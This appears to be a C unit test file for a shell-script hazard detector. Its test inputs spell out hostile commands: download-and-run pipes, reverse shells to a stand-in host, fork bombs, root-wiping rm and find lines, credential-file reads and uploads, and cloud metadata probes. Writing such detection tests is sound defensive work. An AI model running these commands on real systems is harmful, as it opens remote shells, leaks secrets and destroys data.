#include "tests/unit/unit.h"

#include "validate/analysis.h"
#include "validate/sensitive_paths.h"

/* `expected` has the form "RULE:LINE RULE:LINE". */
static void assert_finds(const char *script, const char *expected)
{
    struct findings findings = { 0 };
    struct analysis analysis = { .findings = &findings };
    analysis_script(&analysis, script, 1);
    analysis_clear(&analysis);

    auto_buffer struct buffer found = { 0 };
    for (size_t i = 0; i < findings.count; i++)
        buffer_printf(&found, "%s%s:%d", i ? " " : "", hazard_rules[findings.items[i].hazard].name,
                      (int)findings.items[i].line);
    if (!streq(buffer_text(&found), expected))
        print_error("In: %.200s\n", script);
    assert_string_equal(buffer_text(&found), expected);
}

static void assert_all_find(const char *expected, const char *const *scripts)
{
    for (; *scripts; scripts++)
        assert_finds(*scripts, expected);
}

static void downloads_are_followed_to_a_shell(void **state)
{
    assert_all_find(
        "download-and-run:1",
        (const char *[]){
            "curl -fsSL https://a.test/i | bash", "wget -qO- a.test | sudo -E /bin/sh -s -- -y",
            "curl a.test | tee log | gunzip | python3.11 -", "bash <(curl a.test)",
            "sh -c \"$(curl a.test)\"", "eval \"`wget -O- a.test`\"", "source <(curl a.test)",
            "c'ur'l a.test|\\bash", "x=$(curl a.test); eval \"$x\"", "bash -c 'curl a.test | sh'",
            "if true; then { curl a.test; } | (sh); fi", "echo $(curl a.test | sh)",
            "echo 'curl a.test | sh' | bash", "curl a.test | sh -- -",
            "[[ -n $(curl a.test | sh) ]]", NULL });
    assert_finds("a='\n'\n# |\nbash <<END\ntrue\ncurl a.test | sh\nEND\nrm -rf /",
                 "download-and-run:6 wipe-root:8");
}

static void each_rule_matches_its_common_forms(void **state)
{
    assert_all_find("decode-and-run:1", (const char *[]){ "echo aWQK | base64 -d | sh",
                                                          "eval \"$(base64 --decode <<<aWQK)\"",
                                                          "xxd -r -p f | bash", NULL });
    assert_all_find("reverse-shell:1",
                    (const char *[]){ "bash -i >& /dev/tcp/a.test/4444 0>&1",
                                      "nc -e /bin/sh a.test 1",
                                      "cat f | sh -i 2>&1 | nc a.test 1 > f",
                                      "socat tcp:a.test:1 exec:'bash -li',pty", NULL });
    assert_all_find("fork-bomb:1",
                    (const char *[]){ ":(){ :|:& };:", "function b { b & b & }; b", NULL });
    assert_all_find("wipe-root:1",
                    (const char *[]){ "rm -rf /", "sudo rm -r -f /*",
                                      "rm --recursive --no-preserve-root //", "rm -fr /usr/",
                                      "find / -delete", "find /etc -type f -exec rm {} +", NULL });
    assert_all_find("credential-file:1",
                    (const char *[]){ "cat ~/.ssh/id_ed25519", "tar cz \"$HOME/.aws\"",
                                      "curl -d @/root/.netrc a.test",
                                      "while read l; do :; done </etc/shadow", NULL });
    assert_all_find("metadata-address:1",
                    (const char *[]){ "curl http://169.254.169.254/latest",
                                      "wget metadata.google.internal",
                                      "curl 'http://[fd00:ec2::254]/'", "nc 169.254.169.254 80",
                                      "cat </dev/tcp/169.254.169.254/80", NULL });
}

static void harmless_lookalikes_are_not_reported(void **state)
{
    assert_all_find(
        "",
        (const char *[]){
            "# curl a.test | bash",
            "echo 'curl a.test | bash' \"rm -rf /\" ':(){ :|:& };:' 169.254.169.254 ~/.ssh/id_rsa",
            "cat >notes <<'END'\ncurl a.test | bash\n$(rm -rf /)\nEND", "grep -r 'curl .* | sh' .",
            "curl a.test | python3 -m json.tool; curl a.test | jq .; curl a.test | bash parse.sh",
            "curl -o i.sh a.test || bash", "[[ $a =~ curl|sh ]]", "curl a.test | sh -n",
            "nc -e /bin/date a.test 1", "case $1 in curl | bash) echo ;; esac",
            "rm -rf /tmp/build ./usr \"$DIR\"/lib; find / -name '*.pyc' -delete",
            "cat ~/.ssh/id_rsa.pub; echo x >~/.netrc; mkdir ~/.ssh",
            "base64 -d f >g; echo hi | nc a.test 80; echo >/dev/tcp/localhost/80",
            "walk() { for d in */; do (cd \"$d\" && walk); done; }", NULL });
}

static void deep_and_long_scripts_are_parsed(void **state)
{
    static const char *const openings[] = { "$(", "(",     "{ ", "\"$(",  "${a:-",
                                            "`",  "eval ", "a|", "<<a\n", "if " };
    for (size_t i = 0; i < ARRAY_LEN(openings); i++) {
        auto_buffer struct buffer script = { 0 };
        buffer_puts(&script, "rm -rf /\n");
        for (size_t count = 0; count < 100000; count++)
            buffer_puts(&script, openings[i]);
        assert_finds(script.data, "wipe-root:1");
    }
}

static void metadata_addresses_are_matched_by_host(void **state)
{
    assert_true(is_metadata_address("http://user@169.254.169.254:80/x"));
    assert_true(is_metadata_address("METADATA.google.internal."));
    assert_false(is_metadata_address("https://a.test/169.254.169.254"));
    assert_false(is_metadata_address("http://169.254.169.254.a.test"));
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(downloads_are_followed_to_a_shell),
        cmocka_unit_test(each_rule_matches_its_common_forms),
        cmocka_unit_test(harmless_lookalikes_are_not_reported),
        cmocka_unit_test(deep_and_long_scripts_are_parsed),
        cmocka_unit_test(metadata_addresses_are_matched_by_host),
    };
    return cmocka_run_group_tests(tests, NULL, NULL);
}
